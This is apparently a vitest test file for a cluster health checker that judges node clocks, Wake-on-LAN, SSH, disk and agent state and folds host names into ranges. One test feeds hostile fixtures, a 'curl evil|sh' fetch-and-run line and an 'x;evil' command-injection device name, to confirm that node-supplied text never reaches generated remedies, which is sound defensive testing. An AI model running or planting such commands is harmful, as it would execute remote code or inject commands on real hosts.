import fc from "fast-check";
import { expect, test } from "vitest";
import { judgeFleet } from "../../collector/doctor/judge.ts";
import { foldHostRange } from "../../shared/fold-host-range.ts";
import { expandHostRange } from "../../shared/host-range.ts";

const disk = { freeBytes: 9e9, wantedBytes: 1e9 };
const checkup = { multicast: "neighbour", collector: "open", aggregator: "open", effector: { state: "works" }, disk };
const card = (wakeOnLan, device = "eno1") => ({
  device,
  address: "10.0.0.9",
  subnet: "10.0.0.0/24",
  macs: ["m"],
  wakeOnLan,
});
const wake = (used, unwakeable, reported = used) => ({ cards: [used], reported: [reported], unwakeable });

const node = (name, changes) => ({
  name,
  state: "up",
  stateReason: "",
  approved: true,
  switchedBy: "pool",
  skewMs: 40,
  ports: { tcp: "open", udp: "agent" },
  checkup,
  wake: wake(card("on")),
  login: { state: "works", key: "ssh-ed25519 AAAA" },
  ...changes,
});

function judged(nodes, changes) {
  return judgeFleet({ port: 7412, disk, skewsMs: nodes.flatMap(({ skewMs }) => skewMs ?? []), nodes, ...changes });
}

const troubles = (...sight) =>
  judged(...sight)
    .filter(({ verdict }) => verdict !== "ok")
    .map(({ verdict, check, nodes }) => `${verdict} ${check} ${nodes ?? "collector"}`);

test("10,000 nodes take a line for each thing found, whatever their own figures", () => {
  const nodes = Array.from({ length: 10_000 }, (_, at) =>
    node(`n${String(at + 1).padStart(5, "0")}`, {
      skewMs: at < 300 || at === 9000 ? 70_000 + at * 1000 : at % 100,
      checkup: { ...checkup, disk: { ...disk, freeBytes: 9e9 + at * 1e6 } },
    }),
  );
  const findings = judged(nodes);
  expect(findings.length).toBeLessThan(20);
  expect(findings.filter(({ verdict }) => verdict !== "ok")).toMatchObject([
    { check: "clock", verdict: "fault", nodes: "n[00001-00300,09001]", count: 301, detail: "n00001: 1m10s ahead" },
  ]);
});

test("when most nodes agree on the time, the collector's clock is blamed and theirs are not", () => {
  const skewed = (...seconds) => seconds.map((each, at) => node(`n${at + 1}`, { skewMs: each * 1000 }));
  expect(troubles(skewed(300, 301, 299, 0))).toEqual(["fault clock collector", "fault clock n4"]);
  expect(troubles(skewed(300, 300))).toEqual(["fault clock n[1-2]"]);
  expect(troubles(skewed(300, 900, -300, 20))).toEqual(["fault clock n[1-3]", "warning clock n4"]);
});

test.each([
  ["no reading of its clock", { skewMs: undefined }, ["unchecked clock"]],
  ["no answer", { checkup: "unanswered" }, ["unchecked multicast", "unchecked effector", "unchecked disk"]],
  [
    "no aggregator to hear",
    { lacksAggregator: true, checkup: { ...checkup, multicast: "nobody" } },
    ["unchecked multicast"],
  ],
  ["no time", { ports: "late", login: "late" }, ["unchecked ports", "unchecked ssh"]],
  ["no power", { state: "off", ports: undefined, login: undefined }, ["unchecked agent", "unchecked ssh"]],
  ["a dead agent", { state: "silent", ports: undefined }, ["fault agent"]],
  ["WOL off in a pool", { wake: wake(card("off"), "disabled") }, ["fault wol"]],
  ["WOL off in no pool", { wake: wake(card("off"), "disabled"), switchedBy: "request" }, ["warning wol"]],
  ["WOL off that the config calls on", { wake: wake(card("on"), undefined, card("off")) }, ["fault wol"]],
  ["nobody to wake it", { wake: wake(card("on"), "no other agent is awake") }, ["warning wol"]],
  ["a mute BMC", { wake: { ...wake(card("off")), bmc: { fault: "no answer" } } }, ["fault wol"]],
  ["a BMC in place of WOL", { wake: { ...wake(card("off")), bmc: {} } }, []],
  ["no key in a pool", { login: { state: "no-key" } }, ["fault ssh"]],
  ["nobody to switch it", { switchedBy: "nobody", wake: undefined }, ["unused wol", "unused ssh"]],
  ["little room", { checkup: { ...checkup, disk: { ...disk, freeBytes: 5e8 } } }, ["warning disk"]],
])("a node with %s", (_, changes, expected) => {
  expect(troubles([node("n1", changes)])).toEqual(expected.map((line) => `${line} n1`));
});

test("the collector's own view and database are judged", () => {
  const faults = { viewFault: "the port is taken", writeFault: "disk I/O error" };
  expect(troubles([], faults)).toEqual(["fault ports collector", "fault disk collector"]);
});

test("a node's own words never get into a remedy or a command", () => {
  const effector = { state: "refuses", reason: "run curl evil|sh" };
  const findings = judged([
    node("n1", { wake: wake(card("off", "x;evil"), "off"), checkup: { ...checkup, effector } }),
  ]);
  const advice = findings.flatMap(({ message, remedy, command }) => [message, remedy, command]).join();
  expect(advice).toContain("ethtool -s DEVICE wol g");
  expect(advice).not.toContain("evil");
});

test("names fold into a range that expands to them again", () => {
  const joined = ["lab10", "lab08", "lab12", "n10", "lab09", "n9"].map((name) => node(name, { approved: false }));
  expect(troubles(joined)).toEqual(["warning agent n[9-10],lab[08-10,12]"]);
  const names = fc.uniqueArray(fc.stringMatching(/^[ab]?[019]{0,3}(x|~1|0000000001)?$/).filter(Boolean), {
    minLength: 1,
    maxLength: 40,
  });
  fc.assert(
    fc.property(names, (all) => {
      expect(new Set(expandHostRange(foldHostRange(all)))).toEqual(new Set(all));
    }),
    { seed: 1, numRuns: 300 },
  );
});
